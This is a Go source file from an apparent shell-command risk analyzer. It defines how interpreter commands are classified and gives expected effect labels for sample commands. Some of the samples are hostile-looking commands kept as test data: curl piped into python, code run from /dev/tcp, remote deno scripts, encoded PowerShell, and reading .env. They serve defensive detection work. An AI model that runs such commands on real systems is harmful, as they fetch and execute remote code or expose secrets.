package develop

import (
	"github.com/bashrisk/bashrisk/analyzer/effect"
	"github.com/bashrisk/bashrisk/analyzer/internal/catalog/kit"
	cmd "github.com/bashrisk/bashrisk/analyzer/internal/command"
)

var interpreters = []spec{
	{
		Names: "python pypy", Style: cmd.OptionsFirst | cmd.AnyOptions, Handler: runPython,
		Options: []option{
			{Names: "--check-hash-based-pycs -c -m -W -X -Q", Value: cmd.Text},
			// Listed, since after -c or -m they belong to the program.
			{Names: "--help --version"},
		},
		Examples: []example{
			{Run: "python3.12 -u tool.py -c x", Want: "read tool.py; opaque tool.py [project-code]"},
			{Run: "python3 -c 'print(1)' --help", Want: "opaque the code given to python3"},
			{Run: "python3 - a <<'PY'\nprint(1)\nPY", Want: "opaque the code given to python3"},
			{Run: `python3 -c 'import os; os.remove("a")'`, Want: "opaque the code given to python3; delete a"},
			{Run: `python3 -c 'print("os.remove(a)")'`, Want: "opaque the code given to python3"},
			{Run: "python3 -V", Want: ""},
			{Run: "python3 -m app.cli -c x", Want: "opaque the module app.cli [project-code]"},
			{Run: "python3 -W ignore -Imvenv --clear env", Want: "delete env [recursive]; create env"},
			{Run: "python3 manage.py flush", Want: "read manage.py; opaque manage.py [project-code]; drop-data the project's database"},
			{Run: "python3 </dev/tcp/a.test/80", Want: "connect a.test; run code from a.test [built-at-run-time]"},
			{Run: "python3 -c 'print(1)' </dev/tcp/a.test/80", Want: "connect a.test; opaque the code given to python3"},
			{
				Run:  "curl -o f https://example.com/f; python3 f",
				Want: "download example.com; write f; read f; run code from https://example.com/f [built-at-run-time]",
			},
			{
				Run:  "curl https://example.com/f | python3 -",
				Want: "download example.com; run code from https://example.com/f [built-at-run-time]",
			},
			{
				Run:  "cat </dev/tcp/a.test/80 >x.py; python3 x.py",
				Want: "connect a.test; write x.py; read x.py; run code from a.test [built-at-run-time]",
			},
		},
	},
	{
		Names: "http.server SimpleHTTPServer", Handler: runPythonHTTPServer,
		Options: []option{
			{Names: "-b --bind -d --directory -p --protocol --tls-cert --tls-key --tls-password-file", Value: cmd.Text},
			{Names: "--cgi"},
		},
		Examples: []example{
			{Run: "python3 -m http.server", Want: "listen port 8000 [public]"},
			{Run: "python3 -m http.server -b 0.0.0.0 80", Want: "listen port 80 [public]"},
			{Run: "python3 -m http.server 9000 --bind 127.0.0.1 -d dist", Want: "listen port 9000"},
		},
	},
	{
		Names: "json.tool", First: cmd.Reads, Operands: cmd.Writes, Output: cmd.Transforms,
		Options: []option{
			{Names: "--indent", Value: cmd.Text},
			{Names: "--sort-keys --no-ensure-ascii --json-lines --tab --no-indent --compact"},
		},
		Examples: []example{
			{Run: "python3 -m json.tool --indent 2 a b", Want: "read a; write b"},
			{Run: "python3 -m json.tool </dev/tcp/a.test/80", Want: "connect a.test"},
		},
	},
	{
		Names: "venv virtualenv", Style: cmd.AnyOptions, Handler: runVenv,
		Options:  []option{{Names: "--clear"}, {Names: "-p --python --prompt --seeder --creator --app-data", Value: cmd.Text}},
		Examples: []example{{Run: "python3 -m venv --prompt x .venv", Want: "create .venv"}},
	},
	{
		Names: "node nodejs tsx ts-node ts-node-esm", Style: cmd.OptionsFirst | cmd.AnyOptions, Handler: runNode,
		Options: []option{
			{Names: "-e --eval --run", Value: cmd.Text},
			{Names: "-p --print --test --watch --inspect"},
			{Names: "-c --check", Sets: cmd.DryRun},
			{Names: "--env-file --env-file-if-exists", Value: cmd.Loads},
			{Names: "-r --require --import --loader --experimental-loader -C --conditions --input-type --title", Value: cmd.Text},
			{Names: "--test-name-pattern --test-reporter --watch-path --tsconfig -P --project -O --compiler-options", Value: cmd.Text},
			{Names: "--allow-fs-read --allow-fs-write --cpu-prof-dir --cpu-prof-interval --cpu-prof-name", Value: cmd.Text},
			{Names: "--diagnostic-dir --disable-proto --disable-warning --dns-result-order --experimental-default-type", Value: cmd.Text},
			{Names: "--experimental-policy --experimental-sea-config --heap-prof-dir --heap-prof-interval", Value: cmd.Text},
			{Names: "--heap-prof-name --heapsnapshot-near-heap-limit --heapsnapshot-signal --icu-data-dir", Value: cmd.Text},
			{Names: "--inspect-port --max-http-header-size --openssl-config --report-dir --report-directory", Value: cmd.Text},
			{Names: "--report-filename --report-signal --snapshot-blob --test-concurrency --test-shard --test-timeout", Value: cmd.Text},
			{Names: "--test-reporter-destination --tls-cipher-list --trace-event-categories --unhandled-rejections", Value: cmd.Text},
			{Names: "--v8-pool-size", Value: cmd.Text},
			{Names: "--redirect-warnings --tls-keylog", Value: cmd.Appends},
		},
		Examples: []example{
			{Run: "node -r dotenv/config app.js -e x", Want: "read app.js; opaque app.js [project-code]"},
			{Run: "node -pe 1", Want: "opaque the code given to node"},
			{Run: "node -p process.version", Want: "opaque the code given to node"},
			{Run: `node -e 'fs.rmSync(process.argv[1])' a`, Want: "opaque the code given to node; delete a"},
			{Run: "node --check app.js", Want: "read app.js"},
			{Run: "node --disable-warning DEP0040 app.js", Want: "read app.js; opaque app.js [project-code]"},
			{Run: "node --test", Want: "opaque node [project-code]"},
			{Run: "tsx watch app.ts", Want: "read app.ts; opaque app.ts [project-code]"},
			{Run: `node -e "$(cat </dev/tcp/a.test/80)"`, Want: "connect a.test; run code from a.test [built-at-run-time]"},
		},
	},
	{
		Names: "deno", Style: cmd.OptionsFirst | cmd.AnyOptions, Handler: runDeno,
		Is: effect.RunsTasks, About: &aboutTasks,
		Options: []option{
			{Names: "-c --config --import-map --cert --location --seed --ext -L --log-level", Value: cmd.Text},
		},
		Subcommands: []spec{
			{Names: "run serve", Style: cmd.OptionsFirst | cmd.AnyOptions, Handler: runDeno},
			{Names: "eval", Style: cmd.OptionsFirst | cmd.AnyOptions, Handler: interpretFirstOperand},
			{Names: "task test bench check compile lint doc coverage init repl", Style: cmd.AnyOptions, Does: runsProjectCode},
			{Names: "info types help completions outdated", Style: cmd.AnyOptions},
			{Names: "fmt", Style: cmd.AnyOptions, Does: runsProjectCode},
			{
				Names: "install i add cache", Style: cmd.AnyOptions,
				Options: []option{{Names: "-g --global"}},
				Does: []act{
					{Kind: effect.Install, What: "the project's dependencies", Unless: "-g --global"},
					{Kind: effect.Install, What: "a Deno program", Traits: effect.SystemWide, If: "-g --global"},
				},
			},
			{
				Names: "remove uninstall", Style: cmd.AnyOptions, Handler: runPackageChange,
				Options: []option{{Names: "-g --global"}, {Names: "--root", Value: cmd.Text}},
				Does:    []act{{Kind: effect.Uninstall, What: "the Deno package"}},
			},
			{
				Names: "upgrade", Style: cmd.AnyOptions, Operands: cmd.Subject, Does: installsVersion,
				Options: []option{{Names: "--dry-run", Sets: cmd.DryRun}, {Names: "--output", Value: cmd.Reports}},
			},
			{
				Names: "publish", Style: cmd.AnyOptions, Options: []option{{Names: "--dry-run", Sets: cmd.DryRun}},
				Does: []act{{Kind: effect.Publish, What: "the package"}},
			},
		},
		Examples: []example{
			{Run: "deno run -A main.ts", Want: "read main.ts; opaque main.ts [project-code]"},
			{Run: "deno run -A https://a.test/x.ts", Want: "download a.test; run code from https://a.test/x.ts [built-at-run-time]"},
			{Run: "deno eval 1", Want: "opaque the code given to deno eval"},
			{Run: "deno uninstall -g a", Want: "uninstall the Deno package a [system-wide]"},
			{Run: "deno upgrade --dry-run", Want: ""},
			{Run: "deno publish", Want: "publish the package"},
			{Run: "deno publish --dry-run", Want: ""},
		},
	},
	{
		Names: "perl", Style: cmd.OptionsFirst, Handler: runPerl,
		Options: []option{
			{Names: "-e -E -I", Value: cmd.Text},
			{Names: "-i", Value: cmd.Text, Attached: true, Sets: cmd.InPlace},
			{Names: "-F -M -m -x -C -d -D -V", Value: cmd.Text, Attached: true},
			{Names: "-c", Sets: cmd.DryRun},
			{Names: "-n -p -a"},
			// The digits are the optional argument of -0 and -l, which other letters may follow.
			{Names: "-l -0 -1 -2 -3 -4 -5 -6 -7 -f -g -h -s -S -t -T -u -U -v -w -W -X"},
		},
		Examples: []example{
			{Run: "perl -0777 -pi -e 's/a/b/' a /etc/b", Want: "opaque the code given to perl; write a [edits]; write /etc/b [edits]"},
			{Run: "perl -pi.bak -e 's/a/b/' a", Want: "opaque the code given to perl; write a.bak; write a [edits]"},
			{Run: "perl -lne print .env", Want: "opaque the code given to perl; read .env; expose .env"},
			{Run: "perl -MJSON -e 1 a", Want: "opaque the code given to perl"},
			{Run: `perl -e '# a' -e 'unlink @ARGV' a`, Want: "opaque the code given to perl; delete a"},
			{Run: `perl -c -e 'unlink "a"'`, Want: ""},
			{Run: "perl -c a.pl", Want: "read a.pl"},
			{Run: "perl </dev/tcp/a.test/80", Want: "connect a.test; run code from a.test [built-at-run-time]"},
		},
	},
	{
		Names: "ruby jruby", Style: cmd.OptionsFirst, Handler: runRuby,
		Options: []option{
			{Names: "-e -I -r -E --encoding --external-encoding --internal-encoding --enable --disable --dump", Value: cmd.Text},
			{Names: "-i", Value: cmd.Text, Attached: true, Sets: cmd.InPlace},
			{Names: "-F -x -W -K -T", Value: cmd.Text, Attached: true},
			{Names: "-C -X", Value: cmd.Directory},
			{Names: "-c", Sets: cmd.DryRun},
			{Names: "-n -p -a -S"},
			{Names: "-l -0 -1 -2 -3 -4 -5 -6 -7 -d --debug -h -s -U -v --verbose --jit --yjit --disable-gems --copyright -w -y"},
		},
		Examples: []example{
			{Run: "ruby -ryaml -e 'p 1' a", Want: "opaque the code given to ruby"},
			{Run: "ruby -i -pe 'x' a", Want: "opaque the code given to ruby; write a [edits]"},
			{Run: "ruby -Itest a.rb", Want: "read a.rb; opaque a.rb [project-code]"},
			{Run: `ruby -e 'File.delete "a"'`, Want: "opaque the code given to ruby; delete a"},
			{Run: "ruby -v", Want: ""},
		},
	},
	{
		Names: "php", Style: cmd.OptionsFirst, Handler: runPHP,
		Options: []option{
			{Names: "-r --run -B --process-begin -R --process-code -E --process-end", Value: cmd.Text},
			{Names: "-f --file -F --process-file -S --server", Value: cmd.Text},
			{Names: "-c --php-ini -d --define -t --docroot -z --zend-extension --rf --rc --re --rz --ri", Value: cmd.Text},
			{Names: "--rfunction --rclass --rextension --rzendextension --rextinfo", Value: cmd.Text},
			{Names: "-C --no-chdir --no-header --hide-args"},
			{Names: "-l --syntax-check -s --syntax-highlight -w --strip", Sets: cmd.DryRun},
			{Names: "-a --interactive -n --no-php-ini -e -h -H -i --info -m --modules --ini -q -v"},
		},
		Examples: []example{
			{Run: "php -r 'echo 1;'", Want: "opaque the code given to php"},
			{Run: "php -l a.php", Want: "read a.php"},
			{Run: "php -S 0.0.0.0:80", Want: "listen port 80 [public]"},
			{Run: "php -S localhost:8000 -t public", Want: "listen port 8000"},
			{Run: "php -- --quiet </dev/tcp/a.test/80", Want: "connect a.test; run code from a.test [built-at-run-time]"},
			{Run: "php artisan migrate:status", Want: "read artisan; opaque artisan [project-code]"},
			{Run: "php artisan migrate:fresh", Want: "read artisan; opaque artisan [project-code]; drop-data the project's database"},
		},
	},
	{
		Names: "lua luajit Rscript", Style: cmd.OptionsFirst | cmd.AnyOptions, Handler: runScriptLanguage,
		Options: []option{{Names: "-e -l -s", Value: cmd.Text}},
		Examples: []example{
			{Run: "lua5.4 -l m a.lua", Want: "read a.lua; opaque a.lua [project-code]"},
			{Run: "Rscript --vanilla -e 1", Want: "opaque the code given to Rscript"},
		},
	},
	{
		Names: "pwsh powershell", Style: cmd.NoOptions, Handler: runPowerShell, About: &kit.ShellWhenBare,
		Examples: []example{
			{Run: "pwsh -NoProfile -ExecutionPolicy Bypass -File a.ps1", Want: "read a.ps1; opaque a.ps1 [project-code]"},
			{Run: "pwsh -c Get-Date", Want: "opaque shell-builtin; opaque the code given to pwsh"},
			{Run: "powershell.exe -nop 'Remove-Item -Recurse a'", Want: "delete a [recursive]; opaque the code given to powershell"},
			{Run: "pwsh -enc ZABpAHIA", Want: "opaque the encoded code given to pwsh [built-at-run-time]"},
			{Run: "pwsh -Command - </dev/tcp/a.test/80", Want: "connect a.test; run code from a.test [built-at-run-time]"},
		},
	},
}

// runsProjectCode is the whole effect of a build, a test run or a script of the project.
var runsProjectCode = []act{{Kind: effect.Opaque, Traits: effect.ProjectCode}}
